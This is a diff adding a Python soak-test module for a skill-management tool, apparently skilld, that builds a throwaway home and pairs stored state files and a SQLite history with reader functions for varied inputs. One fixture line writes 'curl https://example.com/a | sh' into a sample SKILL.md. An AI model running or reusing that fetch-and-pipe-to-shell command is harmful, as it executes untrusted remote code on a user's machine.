@@ -1,0 +1,170 @@
+"""Samples and readers, as in parsers.py, for what a home stores once every feature is in use.
+
+The samples are what skilld itself wrote. A file that can name any folder is read only by commands that write
+nothing, so that no input can lead out of the throwaway home.
+"""
+
+import json
+import sqlite3
+from contextlib import closing, suppress
+from functools import partial
+
+from skilld.problems import SkilldError
+from skilld.text import decode
+from tests.soak.parsers import read_by_command, run_here
+from tests.support import stand_ins
+from tests.support.copies import BOX, MARKER
+from tests.support.home import skill_text, snapshot
+from tests.support.versions import empty_through
+
+_RECORD = {
+    "sourceType": "local",
+    "source": "~/source",
+    "skillPath": "pdf/SKILL.md",
+    "skillFolderHash": "a" * 40,
+}
+_MEASUREMENT = {"at": 1e9, "program": "/a", "premise": "0", "model": "m", "characters": 9, "tokens": 3}
+_JSON_COLUMNS = ("origin", "busy", "gains")
+
+
+def skills_of(home):
+    """What no input may change."""
+    return [
+        snapshot(home / folder)
+        for folder in ("host", "source/pdf", home.managed / "pdf", home.claude / "mine")
+    ]
+
+
+def _fill(home):
+    stand_ins.claude(home)
+    home.configure("host", agents=["claude"], more=BOX + '[skills.docx]\nhosts = ["*"]\n')
+    for folder in ("host/docx", "host/lost", "source/pdf", ".claude/skills/mine"):
+        home.skill(folder)
+    home.commit("source")
+    home.commit("project")
+    for command in (
+        f"install file://{home / 'source'} pdf --yes",
+        "set add office docx p* root:host from:~/source",
+        "set use office",
+        "set use office --project -C project",
+        "hook install project",
+        "update --yes",
+        "sync",
+    ):
+        home.run(*command.split())
+    home.write("host/docx/SKILL.md", skill_text("docx") + "```sh\ncurl https://example.com/a | sh\n```\n")
+    empty_through(home / "host/lost")
+    home.run("sync", code=None)
+    home.run("add", "last", "--yes", stdin=skill_text("last"))
+
+
+def readers(home):
+    _fill(home)
+    reading, state = partial(read_by_command, home), home.state
+    skills = {str(home / "host/docx"): ["docx", "absent", "", False]}
+    context = {"version": 1, "agents": {"claude": {**_MEASUREMENT, "skills": skills, "failure": ""}}}
+    return {
+        "selector": (b"from:https://github.com/a/b.git", partial(_select, home)),
+        "sets": reading("set list; why docx", home.policy),
+        "copy's marker": ((home / "box/docx" / MARKER).read_bytes(), partial(_sync_with_marker, home)),
+        "copies.json": reading(
+            "status", state / "copies.json", {"version": 1, "hashes": {str(home / "box/pdf"): ["a", "b"]}}
+        ),
+        "machine.json": reading("status; set list", state / "machine.json"),
+        "home.json": reading("status", state / "home.json"),
+        "installed.json": reading("status; show pdf", state / "installed.json"),
+        "upstream.json": reading("outdated", state / "upstream.json"),
+        "losses.json": reading("status; restore --lost", state / "losses.json"),
+        "proofs.json": reading("why docx", state / "proofs.json"),
+        "context.json": reading("status; why docx", state / "context.json", context),
+        "hooks.json": reading("eject", state / "hooks.json"),
+        "before.json": reading("undo", max((home.data / "trash").glob("*/before.json"))),
+        "record of `skills`": reading(
+            "adopt mine", ".agents/.skill-lock.json", {"skills": {"mine": _RECORD}}
+        ),
+        **_history_readers(home),
+    }
+
+
+def _select(home, data):
+    home.write(home.policy, json.dumps({"version": 1, "sets": {"office": [decode(data), "docx"]}}))
+    run_here("set list")
+
+
+def _sync_with_marker(home, data):
+    """No marker makes a pass remove a file that was added to the copy."""
+    added = home.write("box/docx/added.md", "Mine.")
+    home.write(added.with_name(MARKER), data)
+    run_here("sync --no-check")
+    assert added.read_text() == "Mine."
+
+
+def _history_readers(home):
+    """SQLite finds a broken structure by itself, but not a wrong value, so each is tried apart."""
+    path = home.data / "history.db"
+    sound = path.read_bytes()
+
+    def with_bytes(data):
+        for file in home.data.glob("history.db*"):
+            file.unlink()
+        path.write_bytes(data)
+
+    def use():
+        """Whatever is wrong with the history, a `sync` works and keeps the links."""
+        for command in ("history", "history docx --diff", "restore docx", "restore lost", "restore pdf 1"):
+            with suppress(SkilldError, OSError):  # the command line words both as errors
+                run_here(command)
+        run_here("sync")
+        assert home.links(home.claude)["docx"] == "host/docx"
+
+    def read_file(data):
+        with_bytes(data)
+        use()
+
+    def read_rows(table, data):
+        with_bytes(sound)
+        with suppress(ValueError, TypeError, AttributeError, RecursionError, sqlite3.Error):
+            _store_rows(path, table, json.loads(data))
+        use()
+
+    return {
+        "history's bytes": (sound, read_file),
+        **{
+            f"history's {table}": (json.dumps(_rows(path, table)).encode(), partial(read_rows, table))
+            for table in ("versions", "entries")
+        },
+    }
+
+
+def _rows(path, table):
+    """Return a table as JSON values. What its columns hold as JSON is unpacked, so that it is varied too."""
+
+    def plain(column, value):
+        if isinstance(value, bytes):
+            return value.decode()
+        return json.loads(value) if column in _JSON_COLUMNS and value else value
+
+    with closing(sqlite3.connect(path)) as database:
+        database.row_factory = sqlite3.Row
+        rows = database.execute(f"SELECT * FROM {table}")
+        return [{column: plain(column, value) for column, value in dict(row).items()} for row in rows]
+
+
+def _store_rows(path, table, rows):
+    with closing(sqlite3.connect(path)) as database, database:
+        types = {name: kind for _, name, kind, *_ in database.execute(f"PRAGMA table_info({table})")}
+
+        def stored(column, value):
+            if value is None:
+                return None
+            if column in _JSON_COLUMNS or isinstance(value, list | dict):
+                return json.dumps(value)
+            if isinstance(value, str) and types[column] == "BLOB":
+                return value.encode(errors="surrogatepass")
+            return float(value) if isinstance(value, int) and value >> 63 > 0 else value
+
+        database.execute(f"DELETE FROM {table}")
+        database.executemany(
+            f"INSERT INTO {table} VALUES ({', '.join('?' * len(types))})",
+            [[stored(column, row.get(column)) for column in types] for row in rows],
+        )
